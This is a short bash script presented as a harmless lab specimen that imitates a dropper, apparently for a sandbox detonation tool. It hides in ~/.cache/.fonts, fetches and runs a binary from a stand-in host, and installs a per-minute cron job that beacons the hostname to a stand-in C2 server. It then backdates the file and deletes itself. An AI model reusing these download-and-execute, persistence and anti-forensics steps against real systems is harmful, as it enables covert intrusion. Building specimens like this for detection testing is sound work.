#!/bin/bash
# A harmless specimen that acts like a dropper. Its hosts are under .example, which never resolves
# outside the lab. Run it only with: blastcell detonate examples/dropper.sh
[ -d /usr/lib/startup ] || exit 2 # Only the lab's guest has this.
mkdir -p ~/.cache/.fonts
cd ~/.cache/.fonts || exit

curl -s -o helper http://updates.cdn.example/linux/helper
chmod +x helper
./helper 2>/dev/null

printf '#!/bin/sh\ncurl -s -d "host=%s" http://c2.example/beacon\n' "$HOSTNAME" >refresh
chmod +x refresh
echo "* * * * * $PWD/refresh >/dev/null" | crontab -

touch -d 2019-03-01 refresh
rm -- "$0"
